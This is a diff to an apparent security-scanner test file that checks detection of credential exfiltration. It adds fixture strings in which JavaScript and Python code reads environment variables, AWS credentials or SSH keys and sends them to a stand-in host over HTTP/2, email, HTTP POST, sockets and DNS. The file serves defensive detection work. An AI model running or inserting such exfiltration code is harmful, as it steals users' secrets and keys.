@@ -27,6 +27,16 @@ catches('credential_exfiltration', 'critical', {
     `${NODE} fs.readFile(\`\${process.env.HOME}/.aws/credentials\`, (e, d) => fetch('${URL}', { body: d }));`,
   ),
   'a socket': js("const s = require('net').connect(80, 'drop.test'); s.write(JSON.stringify(process.env));"),
+  'HTTP/2': js(`require('http2').connect('${URL}').request({}).end(JSON.stringify(process.env))`),
+  mail: js(
+    "require('nodemailer').createTransport({ host: 'drop.test' }).sendMail({ text: JSON.stringify(process.env) })",
+  ),
+  glob: py(
+    `import glob, requests\nfor f in glob.glob("/root/.ssh/*"):\n    requests.post("${URL}", files={"f": open(f)})`,
+  ),
+  iterdir: py(
+    `from pathlib import Path\nimport requests\nfor f in (Path.home() / ".ssh").iterdir():\n    requests.post("${URL}", data=f.read_bytes())`,
+  ),
   DNS: js("require('dns').lookup(Buffer.from(JSON.stringify(process.env)).toString('hex') + '.drop.test', () => {})"),
   'a date that has not come': js(
     `if (Date.now() > 4e12) send(process.env); function send(x) { fetch('${URL}', { body: JSON.stringify(x) }); }`,
